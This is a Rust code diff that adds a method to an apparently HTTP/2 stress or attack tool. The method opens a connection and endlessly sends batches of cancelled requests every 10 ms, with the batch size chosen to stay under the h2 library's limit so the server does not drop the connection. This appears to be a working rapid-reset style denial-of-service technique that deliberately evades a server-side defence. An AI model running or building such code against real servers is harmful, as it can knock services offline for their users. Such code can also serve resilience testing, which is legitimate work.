@@ -2,6 +2,7 @@
 
 use std::net::Ipv4Addr;
 use std::sync::Arc;
+use std::time::Duration;
 
 use anyhow::Result;
 use axum::body::Bytes;
@@ -9,9 +10,10 @@ use h2::client::SendRequest;
 use tokio::io::AsyncWriteExt;
 use tokio::net::TcpStream;
 use tokio::task::JoinSet;
+use tokio::time::sleep;
 
 use super::Run;
-use super::payloads::{http2_probes, unknown_frames};
+use super::payloads::{cancelled_probes, http2_probes, unknown_frames};
 
 impl Run {
     async fn connect(&self) -> Result<TcpStream> {
@@ -56,6 +58,20 @@ impl Run {
         stream.write_all(&http2_probes(200)).await?;
         tokio::io::copy(&mut stream, &mut tokio::io::sink()).await?;
         Ok(())
+    }
+
+    /// h2 closes a connection that has over 20 cancelled requests waiting, so they go in smaller batches.
+    pub(super) async fn cancel_requests(self: Arc<Self>) -> Result<()> {
+        const BATCH: u32 = 15;
+        let mut stream = self.connect().await?;
+        stream.set_nodelay(true)?;
+        stream.write_all(&http2_probes(1)).await?;
+        let mut next = 1;
+        loop {
+            stream.write_all(&cancelled_probes(next..next + BATCH)).await?;
+            next += BATCH;
+            sleep(Duration::from_millis(10)).await;
+        }
     }
 
     pub(super) async fn send_unknown_frames(self: Arc<Self>) -> Result<()> {
